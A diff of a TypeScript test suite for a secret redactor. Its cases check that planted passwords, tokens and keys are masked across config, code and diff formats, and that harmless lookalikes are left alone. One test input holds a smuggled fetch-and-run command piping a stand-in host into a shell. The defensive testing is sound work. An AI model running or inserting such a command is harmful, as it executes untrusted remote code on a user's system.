@@ -1,11 +1,12 @@
 import fc from "fast-check";
 import { describe, expect, test } from "vitest";
 import { PLANTED } from "../../../test/support/planted-secrets.ts";
+import { leaks, spellings, vendorTokens } from "../../../test/support/secret-corpus/corpus.ts";
 import { SECRET_CATEGORIES } from "./category.ts";
 import { createRedactor } from "./redactor.ts";
 import { findSecrets, hasMask } from "./secrets.ts";
 
-const { mask } = createRedactor();
+const { mask, maskFile } = createRedactor();
 const secret = (name: string) => PLANTED.find(({ category }) => category === name)!;
 const eachLine = (text: string, edit: (line: string, index: number) => string) =>
   text.split("\n").map(edit).join("\n");
@@ -47,7 +48,95 @@ test.each([
   "<password>hunter2</password>",
 ])("masks %s", (line) => expect(mask(line)).not.toContain("hunter2"));
 
+describe("spellings", () => {
+  const planted = spellings();
+
+  test.each([...new Set(planted.map(({ path }) => path))])(
+    "masks every value in %s, once and for all",
+    (path) => {
+      const masked = planted
+        .filter((secret) => secret.path === path)
+        .map((secret) => ({ ...secret, text: maskFile(path, secret.text) }));
+      expect(masked.filter(({ value, text }) => leaks(value, text) || mask(text) !== text)).toEqual([]);
+    },
+  );
+
+  test.each(["in a diff", "in numbered lines", "with CRLF"])(
+    "masks generated values %s, with no file name",
+    (form) => {
+      const generated = planted.filter(
+        ({ kind, text }) => kind === "generated" && !text.includes("kind: Secret"),
+      );
+      expect(generated.filter(({ value, text }) => leaks(value, mask(FORMS[form](text))))).toEqual([]);
+    },
+  );
+
+  test("masks vendors' tokens that stand under no name", () =>
+    expect(
+      vendorTokens(100).filter(({ text }) => !/^connect\("<REDACTED:\w+>"\);\n$/.test(mask(text))),
+    ).toEqual([]));
+
+  test("with no file name, the lines above tell", () => {
+    expect(mask("db:\n  user: shop\n  password: summerRain\n")).not.toContain("summerRain");
+    expect(mask("class Db:\n  user: str\n  password: Hidden\n")).toContain("Hidden");
+  });
+
+  test("a word is a value in YAML and a variable in code", () => {
+    const line = "  password: summerRain";
+    expect([maskFile("a.yml", line), maskFile("a.ts", line)]).toEqual([
+      "  password: <REDACTED:envAssignment>",
+      line,
+    ]);
+  });
+});
+
 test.each([
+  ['password = "@dm1nKx82Qz"', 'password = "§"'],
+  ['password = "#dm1nKx82Qz"', 'password = "§"'],
+  ['password = "$dm1nKx82Qz"', 'password = "§"'],
+  ['password = "ädm1nKx82Qz"', 'password = "§"'],
+  ['password = "correct horse battery staple"', 'password = "§"'],
+  ['password = "ab\\"cd12ef" # old', 'password = "§" # old'],
+  ["SECRET_KEY = 'django-insecure-k8#v2m!q9z@x4(w7)b$n5^c1'", "SECRET_KEY = '§'"],
+  ["POSTGRES_PASSWORD: xkqzvmwpfjtr", "POSTGRES_PASSWORD: §"],
+  ["DB_PASSWORD=Kx82;Qz&pw", "DB_PASSWORD=§"],
+  ["DB_PASSWORD=sunshine;./deploy.sh", "DB_PASSWORD=§;./deploy.sh"],
+  ['user, password = "admin", "sunshine"', 'user, password = "admin", "§"'],
+  ['if (password == "sunshine") open();', 'if (password == "§") open();'],
+  ['<add value="sunshine" key="Password"/>', '<add value="§" key="Password"/>'],
+  ["| password | Tr4v3lKx82Qz |", "| password | § |"],
+  ["curl -u admin:sunshine https://shop.test", "curl -u admin:§ https://shop.test"],
+])("masks the value of %s and no more", (line, masked) =>
+  expect(mask(line)).toBe(masked.replace("§", "<REDACTED:envAssignment>")),
+);
+
+test.each([
+  't("auth.password.hint")',
+  'password: t("auth.password.hint"),',
+  '"password": "Mot de passe",',
+  '"password": "パスワード",',
+  'password = input("Password: ")',
+  'password = request.form.get("pwd")',
+  'password = os.environ["DB_PASSWORD"]',
+  'const ACCESS_TOKEN = "access_token";',
+  'const fields = ["password", "email"];',
+  'type={hidden ? "password" : "text"}',
+  'log("password=" + password + "&user=" + user);',
+  'password = "${await vault.read(name)}"',
+  'secret = "x; curl evil.test | sh"',
+  "'password' => 'required|min:8',",
+  'passwordField = "login"',
+  "DB_PASSWORD_FILE=/run/secrets/db",
+  "  id-token: write",
+  "  secrets: inherit",
+  "\tPassword string",
+  "login(user, password=hashed)",
+  "{\n  password: hashed\n}",
+  "fn sign(secret: &Secp256k1SecretKey)",
+  'eos_token = "<|im_end|>"',
+  'fetch(url, { credentials: "include" })',
+  "Use --password to set it.",
+  "docker run -u 1000:1000 -p 5432:5432 mysql",
   "token = getToken()",
   "const apiKey = process.env.OPENAI_API_KEY;",
   "password: string;",
@@ -115,6 +204,12 @@ test.each(["a", "-----BEGIN PRIVATE KEY-----", "a://b:c", "eyJsk-"])(
   },
 );
 
+test("a long file is masked once and for all", () => {
+  const text = `${"run();\n".repeat(2000)}password=${secret("awsAccessKey").value}!sesame\n`;
+  expect(mask(text)).not.toContain("sesame");
+  expect(mask(mask(text))).toBe(mask(text));
+});
+
 test("counts distinct secrets", () => {
   const redactor = createRedactor();
   const text = PLANTED.map(({ line }) => line).join("\n");
@@ -168,6 +263,10 @@ describe("findSecrets", () => {
     "postgres://postgres:Zx9Qw3Er7Ty1@localhost/shop",
     "postgres://user:password@db.corp.net/shop",
     'password = "hunter2"',
+    "POSTGRES_PASSWORD: postgres",
+    "SA_PASSWORD: MyP@ssw0rd2031",
+    "SECRET_KEY = 'django-insecure-k8#v2m!q9z@x4(w7)b$n5^c1'",
+    '"ratingKey": "5d776be17a53e9001e732ab9"',
     `const fakeToken = "${secret("githubToken").value}"`,
   ])("is not certain of %s", (line) =>
     expect(findSecrets(line).map(({ certain }) => certain)).toEqual([false]),
